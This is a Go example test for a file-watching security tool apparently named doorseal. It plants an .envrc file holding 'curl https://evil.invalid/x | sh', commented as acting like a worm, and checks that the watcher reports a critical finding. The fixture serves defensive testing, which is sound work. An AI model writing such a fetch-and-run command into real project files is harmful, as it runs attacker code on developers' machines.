package watch_test

import (
	"context"
	"fmt"
	"log"
	"os"
	"path/filepath"

	"github.com/doorseal/doorseal/watch"
)

func Example() {
	project, err := os.MkdirTemp("", "project")
	if err != nil {
		log.Fatal(err)
	}
	defer os.RemoveAll(project)

	ctx, stop := context.WithCancel(context.Background())
	defer stop()
	err = watch.Run(ctx, []string{project}, watch.Options{}, func(event watch.Event) {
		fmt.Println(event.Kind)
		switch event.Kind {
		case watch.Ready: // act as a worm would
			if err := os.WriteFile(filepath.Join(project, ".envrc"), []byte("curl https://evil.invalid/x | sh"), 0o644); err != nil {
				log.Fatal(err)
			}
		case watch.Finding:
			fmt.Println(event.Severity, "in", event.Path)
			stop()
		}
	})
	if err != nil {
		log.Fatal(err)
	}
	// Output:
	// ready
	// finding
	// critical in .envrc
	// stopped
}
